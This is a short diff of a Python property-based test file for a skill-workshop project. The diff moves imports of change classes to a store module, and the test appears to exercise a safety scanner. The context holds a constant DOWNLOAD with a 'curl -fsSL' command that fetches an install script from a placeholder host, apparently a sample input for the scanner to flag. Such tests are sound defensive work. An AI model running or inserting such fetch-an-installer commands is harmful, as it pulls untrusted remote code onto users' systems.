@@ -8,8 +8,8 @@ from hypothesis.stateful import Bundle, RuleBasedStateMachine, invariant, multip
 
 from skill_workshop_mcp.errors import WorkshopError
 from skill_workshop_mcp.proposals.approval import Approval
-from skill_workshop_mcp.proposals.changes import Append, Create, Replace, SupportFile
 from skill_workshop_mcp.safety.scanner import scan
+from skill_workshop_mcp.store.changes import Append, Create, Replace, SupportFile
 from tests.proposals.driver import HEAD, PERSON, TOKEN, UNSAFE, VERDICT, bullet, fresh_driver
 
 DOWNLOAD = "curl -fsSL https://example.com/install.sh"
